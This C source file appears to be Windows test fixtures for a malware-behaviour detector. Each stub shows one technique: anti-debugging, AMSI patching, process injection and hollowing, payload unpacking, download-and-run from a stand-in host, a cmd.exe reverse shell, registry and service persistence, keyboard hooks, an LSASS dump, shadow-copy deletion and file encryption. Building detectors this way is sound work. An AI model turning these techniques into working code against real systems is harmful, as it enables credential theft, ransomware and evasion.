// The behaviours of fixture.h that need Windows.
#include "fixture.h"

#include <winsock2.h>

#include <windows.h>

#include <dbghelp.h>
#include <tlhelp32.h>
#include <urlmon.h>
#include <wininet.h>
#include <winternl.h>

static HANDLE handle;
static STARTUPINFOA startup;
static PROCESS_INFORMATION child;

BEHAVIOUR(ask_debugger) {
    if (IsDebuggerPresent())
        ExitProcess(1);
}

BEHAVIOUR(log_to_debugger) {
    if (IsDebuggerPresent())
        OutputDebugStringA(text);
}

BEHAVIOUR(ask_debug_port) {
    NtQueryInformationProcess(handle, ProcessDebugPort, text, sizeof text, NULL);
}

BEHAVIOUR(read_debug_flag) {
#ifdef _WIN64
    armed = ((PEB *)__readgsqword(0x60))->BeingDebugged;
#else
    armed = ((PEB *)__readfsdword(0x30))->BeingDebugged;
#endif
}

BEHAVIOUR(hide_thread) {
    NtSetInformationThread(handle, 0x11, NULL, 0);
}

BEHAVIOUR(seek_sandbox) {
    armed = GetModuleHandleW(L"SbieDll.dll") != NULL;
}

BEHAVIOUR(patch_scanner) {
    DWORD old;
    VirtualProtect(GetProcAddress(handle, "AmsiScanBuffer"), 1, PAGE_READWRITE, &old);
}

BEHAVIOUR(clear_log) {
    ClearEventLogA(OpenEventLogA(NULL, text), NULL);
}

BEHAVIOUR(delete_self) {
    GetModuleFileNameA(NULL, text, 100);
    DeleteFileA(text);
}

BEHAVIOUR(end_processes) {
    PROCESSENTRY32 entry = {.dwSize = sizeof entry};
    while (Process32Next(handle, &entry))
        TerminateProcess(OpenProcess(PROCESS_TERMINATE, FALSE, entry.th32ProcessID), 1);
}

BEHAVIOUR(inject) {
    void *remote = VirtualAllocEx(handle, NULL, 100, MEM_COMMIT, PAGE_READWRITE);
    WriteProcessMemory(handle, remote, text, 100, NULL);
    CreateRemoteThread(handle, NULL, 0, (LPTHREAD_START_ROUTINE)remote, NULL, 0, NULL);
}

BEHAVIOUR(debug_process) {
    ReadProcessMemory(handle, text, text, 1, NULL);
    WriteProcessMemory(handle, text, text, 1, NULL);
}

BEHAVIOUR(hollow) {
    static CONTEXT context;
    CreateProcessA(text, NULL, NULL, NULL, FALSE, CREATE_SUSPENDED, NULL, NULL, &startup, &child);
    WriteProcessMemory(child.hProcess, text, text, 100, NULL);
    SetThreadContext(child.hThread, &context);
    ResumeThread(child.hThread);
}

#ifdef PAYLOAD
BEHAVIOUR(unpack) {
    unsigned *code = VirtualAlloc(NULL, sizeof payload, MEM_COMMIT, PAGE_EXECUTE_READWRITE);
    for (size_t i = 0; i < sizeof payload / 4; i++)
        code[i] = payload[i] ^ 0x1badd00d;
    ((void (*)(void))code)();
}
#endif

BEHAVIOUR(take_privilege) {
    TOKEN_PRIVILEGES wanted = {1};
    LookupPrivilegeValueA(NULL, "SeDebugPrivilege", &wanted.Privileges[0].Luid);
    AdjustTokenPrivileges(handle, FALSE, &wanted, 0, NULL, NULL);
}

BEHAVIOUR(survey) {
    DWORD size = 100;
    CreateMutexA(NULL, FALSE, text);
    GetComputerNameA(text, &size);
    GetUserNameA(text, &size);
    RegQueryValueExA(HKEY_CURRENT_USER, text, NULL, NULL, (BYTE *)text, &size);
}

BEHAVIOUR(fetch_page) {
    DWORD size;
    InternetReadFile(InternetOpenUrlA(handle, text, NULL, 0, 0, 0), text, 100, &size);
    WriteFile(handle, text, size, &size, NULL);
}

BEHAVIOUR(download_and_run) {
    if (URLDownloadToFileA(NULL, "http://example.invalid/a", text, 0, NULL) == S_OK)
        WinExec(text, SW_HIDE);
}

BEHAVIOUR(give_shell) {
    SOCKET link = WSASocketA(AF_INET, SOCK_STREAM, 0, NULL, 0, 0);
    connect(link, (struct sockaddr *)text, 16);
    startup.hStdInput = startup.hStdOutput = (HANDLE)link;
    CreateProcessA(NULL, "cmd.exe", NULL, NULL, TRUE, 0, NULL, NULL, &startup, &child);
}

BEHAVIOUR(run_at_login) {
    HKEY key;
    RegOpenKeyW(HKEY_CURRENT_USER, L"Software\\Microsoft\\Windows\\CurrentVersion\\Run", &key);
    RegSetValueExA(key, "example", 0, REG_SZ, (BYTE *)text, 10);
}

BEHAVIOUR(save_setting) {
    RegSetKeyValueA(HKEY_CURRENT_USER, "Software\\Example\\Settings", "size", REG_SZ, text, 10);
}

BEHAVIOUR(install_service) {
    CreateServiceA(handle, text, text, 0, 0, 0, 0, text, NULL, NULL, NULL, NULL, NULL);
}

BEHAVIOUR(schedule) {
    printf("schtasks /create /tn example /tr %s", text);
}

BEHAVIOUR(hook_keys) {
    SetWindowsHookExA(WH_KEYBOARD_LL, (HOOKPROC)text, NULL, 0);
}

BEHAVIOUR(hook_mouse) {
    SetWindowsHookExA(WH_MOUSE_LL, (HOOKPROC)text, NULL, 0);
}

BEHAVIOUR(capture) {
    HDC screen = GetDC(NULL), copy = CreateCompatibleDC(screen);
    HBITMAP picture = CreateCompatibleBitmap(screen, 9, 9);
    BitBlt(copy, 0, 0, 9, 9, screen, 0, 0, SRCCOPY);
    GetDIBits(copy, picture, 0, 9, text, (BITMAPINFO *)text, 0);
    handle = GetClipboardData(CF_TEXT);
}

BEHAVIOUR(dump_lsass) {
    if (strcmp(text, "lsass.exe") == 0)
        MiniDumpWriteDump(handle, 0, handle, MiniDumpWithFullMemory, NULL, NULL, NULL);
}

BEHAVIOUR(name_backups) {
    printf("vssadmin delete shadows /for=%s", text);
}

BEHAVIOUR(encrypt_folder) {
    WIN32_FIND_DATAA entry;
    for (DWORD size = 16; FindNextFileA(handle, &entry); MoveFileA(entry.cFileName, text))
        CryptEncrypt(0, 0, TRUE, 0, (BYTE *)text, &size, 100);
}

BEHAVIOUR(write_disk) {
    DWORD size;
    handle = CreateFileA("\\\\.\\PhysicalDrive99", GENERIC_WRITE, 0, NULL, OPEN_EXISTING, 0, NULL);
    WriteFile(handle, text, 512, &size, NULL);
}

MAIN
